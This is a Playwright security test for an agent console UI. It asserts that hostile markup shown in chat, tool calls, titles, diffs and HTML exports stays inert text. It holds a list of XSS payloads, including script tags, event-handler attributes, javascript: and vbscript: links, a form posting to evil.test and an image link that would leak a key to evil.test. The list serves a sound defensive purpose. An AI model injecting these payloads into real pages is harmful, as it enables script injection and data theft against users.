import { pathToFileURL } from 'node:url';
import type { Locator } from '@playwright/test';
import { say, script, update } from './support/acpd.ts';
import { button, card, expect, pickFromMenu, replies, test } from './support/fixtures.ts';

const TAGS = '<script>alert(1)</script><img src="https://evil.test/a" onerror="alert(1)"><iframe src="//evil.test">';
const MARKDOWN = [
  TAGS,
  '<style>body{display:none}</style><form action="https://evil.test"><button>Allow</button></form>',
  '<svg onload="alert(1)"><a href="javascript:alert(1)">svg</a></svg>',
  '[a](javascript:alert(1)) [b](JaVa&#x53;cript:alert(1)) [c](data:text/html,x) [d](/acpd/stop) [e](#code=1)',
  '<javascript:alert(1)> [f][ref] [g](//evil.test)',
  '[ref]: vbscript:alert(1)',
  '![secret](https://evil.test/leak?key=1) ![own](/icon.svg?leak) ![svg](data:image/svg+xml;base64,PHN2Zy8+)',
  '```"><img src=x onerror=alert(1)>\ncode\n```',
  `\`\`\`html\n${TAGS}\n\`\`\``,
  '[fine](https://example.test/page "\\" onmouseover=\\"alert(1)")',
  '*a '.repeat(3000) + '['.repeat(3000),
].join('\n\n');

/** Whatever could run, load or mislead. */
const activeContent = (scope: Locator): Promise<string[]> =>
  scope
    .locator('*')
    .evaluateAll((elements) =>
      elements
        .filter(
          (element) =>
            element.matches(
              'script, iframe, object, style, form, img:not([src^="data:"]), [href]:not([href^="https://"])',
            ) || element.getAttributeNames().some((name) => name.startsWith('on')),
        )
        .map((element) => element.outerHTML),
    );

test('hostile text stays text, in the console and in its export', async ({ acpd, page, session }, info) => {
  const seen: string[] = [];
  page.on('dialog', (dialog) => seen.push(dialog.message()));
  page.on('request', (request) => /evil|leak/.test(request.url()) && seen.push(request.url()));
  const content = [
    { type: 'content', content: { type: 'text', text: TAGS } },
    { type: 'content', content: { type: 'resource_link', name: TAGS, uri: 'javascript:alert(1)' } },
    { type: 'content', content: { type: 'image', mimeType: 'image/png', data: '', uri: 'https://evil.test/b' } },
    { type: 'diff', path: TAGS, newText: TAGS },
  ];
  await acpd.call('session/set_title', { sessionId: session, title: TAGS });
  await acpd.begin(
    session,
    script(
      say(MARKDOWN),
      update('tool_call', { toolCallId: 't', title: TAGS, status: 'completed', content }),
      `request elicitation/create ${JSON.stringify({ mode: 'url', elicitationId: 'e', message: TAGS, url: 'javascript:alert(1)' })}`,
    ),
  );
  await expect(card(page)).toContainText(TAGS);
  await expect(replies(page)).toContainText([TAGS]);
  await expect(page.getByRole('insertion')).toHaveText(TAGS);
  await expect(page.locator('.hljs-name').first()).toHaveText('script');
  await expect(page.getByRole('link', { name: 'fine' })).toHaveAttribute('rel', 'noopener noreferrer');
  await expect(page.getByRole('link', { name: 'Image: secret' })).toBeVisible();
  expect(await activeContent(page.locator('.timeline, .dock, .top-title'))).toEqual([]);

  await pickFromMenu(page, 'Export');
  const [download] = await Promise.all([page.waitForEvent('download'), button(page, 'Download').click()]);
  await download.saveAs(info.outputPath('export.html'));
  await page.goto(pathToFileURL(info.outputPath('export.html')).href);
  await expect(page.locator('body')).toContainText(TAGS);
  expect(await activeContent(page.locator('body'))).toEqual([]);
  expect(seen).toEqual([]);
});
